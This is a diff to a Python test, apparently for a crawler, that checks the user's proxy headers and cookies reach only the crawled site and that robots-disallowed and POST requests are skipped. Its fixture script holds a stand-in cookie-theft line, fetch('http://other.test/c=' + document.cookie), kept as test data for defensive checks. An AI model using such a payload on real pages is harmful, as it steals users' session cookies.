@@ -110,6 +110,8 @@ def test_the_users_proxy_headers_and_cookies_are_for_the_site_alone(home, site, 
     with App(threads=1, boards=["news"]).write_templates(home, more) as app:
         site.answer = lambda url: app.answer("/" + url.split("/", 3)[3])
         script = f"{APP}; fetch('http://other.test/c=' + document.cookie); fetch('/hop')"
+        script += "; fetch('http://other.test/closed'); fetch('/do', {method: 'POST', body: 'op=like'})"
+        site.routes["http://other.test/robots.txt"] = 200, {}, "User-agent: *\nDisallow: /closed"
         site.routes[f"{app.url}app.js"] = 200, {"Content-Type": "text/javascript"}, script
         site.routes[f"{app.url}hop"] = 302, {"Location": "http://other.test/hop"}, ""
         crawl(f"{app.url}thread/1")
@@ -119,6 +121,8 @@ def test_the_users_proxy_headers_and_cookies_are_for_the_site_alone(home, site, 
     own = asked[f"{app.url}data/thread/1"]
     assert (own["X-Token"], own["Cookie"]) == ("secret", "sid=secret")
     assert "secret" not in f"{asked['http://other.test/c=']}{asked['http://other.test/hop']}"
+    assert "secret" not in str(asked["http://other.test/robots.txt"])
+    assert not {"http://other.test/closed", f"{app.url}do"} & asked.keys()
 
 
 def test_a_bad_certificate_is_refused(home, chromium, cli):
